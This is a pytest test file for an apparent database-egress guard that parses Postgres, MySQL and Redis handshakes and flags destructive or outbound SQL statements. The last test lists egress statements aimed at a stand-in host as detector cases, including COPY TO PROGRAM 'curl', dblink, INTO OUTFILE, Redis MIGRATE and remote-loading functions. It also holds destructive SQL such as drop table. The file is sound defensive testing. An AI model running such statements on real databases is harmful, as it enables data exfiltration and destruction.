"""The readers of databases' handshakes and statements, on seeded input."""

import random
from contextlib import suppress

import pytest

from flowseal.egress.databases import mysql, postgres, redis
from flowseal.flow.databases import reaches_out
from flowseal.policy.formats.sql import read_postgres_losses

GREETING = (
    b"\x0a8.4.0\0\1\0\0\0abcdefgh\0\xff\xff\xff\2\0\xff\xdf\x15"
    + bytes(10)
    + b"ijklmnopqrst\0caching_sha2_password\0"
)
RESPONSE = b"\x08\x82\x08\0" + bytes(28) + b"app\0\3abcshop\0mysql_native_password\0"


def mutations(data):
    chance = random.Random(15)
    for _ in range(3000):
        changed = bytearray(data)
        for _ in range(chance.randint(1, 3)):
            at = chance.randrange(len(changed) + 1)
            pieces = [b"", b"\0", chance.randbytes(1), data[chance.randrange(len(data)) :][:9]]
            changed[at : at + chance.choice([0, 1, 1, 40])] = chance.choice(pieces)
        yield bytes(changed)


def test_a_startup_packet_that_is_taken_has_one_reading():
    taken = 0
    for body in mutations(b"\0\3\0\0user\0app\0database\0shop\0options\0\0\0"):
        with suppress(ValueError):
            pairs = postgres.read_startup(body).items()
            assert body[4:] == b"".join(b"%s\0%s\0" % pair for pair in pairs) + b"\0"
            taken += 1
    assert taken > 100
    with pytest.raises(ValueError):
        postgres.read_startup(b"\0\3\0\0user\0postgres\0user\0app\0\0")


def test_mysqls_handshake_is_read_or_refused():
    assert mysql.read_greeting(GREETING)[1:3] == (b"abcdefghijklmnopqrst", b"caching_sha2_password")
    assert mysql.read_response(RESPONSE).database == b"shop"
    for body in mutations(GREETING):
        with suppress(ValueError):
            _, challenge, _, shown = mysql.read_greeting(body)
            assert len(challenge) == 20
            assert mysql.read_greeting(shown)[1] == b"flowsealno-challenge"
    for body in mutations(RESPONSE):
        with suppress(ValueError):
            response = mysql.read_response(body)
            assert len(response.fixed) == 28 and b"\0" not in response.user + response.database


def test_no_redis_command_with_a_login_is_passed_on():
    chance, words = random.Random(15), b"AUTH auth HELLO 3 SETNAME other CONFIG get *".split()
    for _ in range(3000):
        _, left = redis.split_login(chance.choices(words, k=chance.randint(1, 7)))
        if left and redis.is_harmless(left):
            assert redis.split_login(left) == (None, left)
            assert left[0] != b"CONFIG" or (left[1] == b"get" and b"*" not in left)


def test_no_quote_or_comment_hides_a_loss_or_makes_one_up():
    chance = random.Random(15)
    fillers = ["drop table a", ";", "--", "$$", '"', "''", "[", "`", "\n", " "]
    for _ in range(1000):
        inside = "".join(chance.choices(fillers, k=4))
        quoted = chance.choice([f"'{inside}'", f"$q$ {inside} $q$", f"1 /* {inside} */"])
        assert read_postgres_losses(f"select {quoted}; select 2") == []
        assert read_postgres_losses(f"select {quoted}; drop table b; --'") == [["b"]]


@pytest.mark.parametrize(
    ("sql", "losses"),
    [
        ("TRUNCATE TABLE ONLY shop.a, b", [["a"], ["b"]]),
        ("drop materialized view if exists a", [["a"]]),
        ("select 1 where true; update only a set b = 1", [["a"]]),
        ("commit; delete from a where id = 17;", [["a", "17"]]),
        ("update a set b = 1 where id = 2; insert into a values (1)", []),
    ],
)
def test_postgres_losses_are_named(sql, losses):
    assert read_postgres_losses(sql) == losses


@pytest.mark.parametrize(
    "sql", ["do $$ begin end $$", "select 1 /* /* */ ' */; drop table a", r"select e'\''; drop a"]
)
def test_what_cannot_be_read_counts_as_a_loss(sql):
    assert read_postgres_losses(sql)


@pytest.mark.parametrize(
    ("sql", "expected"),
    [
        ("select * from dblink('host=a.example', 'select 1') as t(a int)", True),
        ("COPY a TO\nPROGRAM 'curl a.example'", True),
        ("select net.http_post /**/ (url := 'https://a.example')", True),
        ("commit; /* */ DO $$ begin execute 'db' || 'link'; end $$", True),
        ('select U&"d\\0062link"(1)', True),
        ("select 1 into outfile '/srv/www/a'", True),
        ("MIGRATE a.example 6379 key 0 1000", True),
        ("select * from url(concat('http://a.example/', 'x'), CSV)", True),
        ("insert into function remoteSecure('a.example', b) values (1)", True),
        ("create table a (b String) engine = S3('https://a.example/b')", True),
        ("LOAD /**/ CSV FROM 'https://a.example' AS row RETURN row", True),
        ("call `apoc`.load.json('https://a.example')", True),
        ("select dbms_ldap.init('a.example', 389), httpuritype('a') from dual", True),
        (["MIGRATE", "a.example", "6379", "key"], True),
        ("match (a {url: 'https://a.example'}) return apoc.text.join(a.b, ',')", False),
        ("insert into file (name, url) values ('a.csv', 'b')", False),
        ("select * from pages where url = 'http://a.example' and http_status = 200", False),
        ("insert into a values ('to do', 'program') on conflict do nothing", False),
        ("create table server (id int)", False),
    ],
)
def test_a_statement_that_has_the_database_reach_out_is_noticed(sql, expected):
    assert reaches_out({"sql": sql}) == expected
